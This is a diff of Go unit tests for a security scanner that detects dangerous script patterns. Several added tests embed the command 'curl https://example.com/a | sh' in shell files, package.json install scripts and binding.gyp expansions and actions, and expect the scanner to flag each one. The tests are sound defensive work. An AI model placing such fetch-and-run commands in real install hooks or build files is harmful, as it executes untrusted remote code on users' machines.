@@ -9,7 +9,19 @@ import (
 	"vyred/scan"
 )
 
-func init() { rowTests[rules.JavaScript] = testScriptRow }
+func init() {
+	const command = "curl https://example.com/a | sh"
+	rowTests[rules.JavaScript] = testScriptRow
+	rowTests[rules.Shell] = func(t *testing.T, _ *rules.Row) { expectFinding(t, "a.sh", command, "shell-exec:warning", "downloads") }
+	rowTests[rules.NPM] = func(t *testing.T, row *rules.Row) {
+		expectFinding(t, row.Language, `{"scripts": {"`+row.Path+`": "`+command+`"}}`, scan.RuleInstallScript+":error", row.Path)
+	}
+	rowTests[rules.Composer] = rowTests[rules.NPM]
+	rowTests[rules.Gyp] = func(t *testing.T, row *rules.Row) {
+		sources := map[string]string{"expansion": `{'sources': ['<!(` + command + `)']}`, "action": `{'action': ['sh', '-c', '` + command + `']}`}
+		expectFinding(t, "binding.gyp", sources[row.Path], scan.RuleInstallScript+":error", row.Path)
+	}
+}
 
 // scriptSamples holds the arguments of the rows that have a condition, by Name and rule. The first make it hold, and the others do not.
 var scriptSamples = map[string][]string{
@@ -48,8 +60,10 @@ func testScriptRow(t *testing.T, row *rules.Row) {
 		expectFinding(t, "a.js", "eval("+name+")", "eval:warning", originWords[row.Origin])
 	case rules.Sanitizes:
 		expectFinding(t, "a.js", strings.Replace(scriptSinks[row.Clears[0]], "%", name+"(x)", 1), row.Clears[0]+":hint", "sanitized")
-	case rules.RunsAtInstall:
-		expectFinding(t, "package.json", `{"scripts": {"`+row.Path+`": "curl https://example.com/a | sh"}}`, scan.RuleInstallScript+":error", row.Path)
+	case rules.Loads:
+		if targets := scanWith(t, scanner, "a.js", "new ("+name+`)("./a")`).Targets; len(targets) != 1 {
+			t.Errorf("got %v", targets)
+		}
 	default:
 		testScriptSink(t, row, name)
 	}
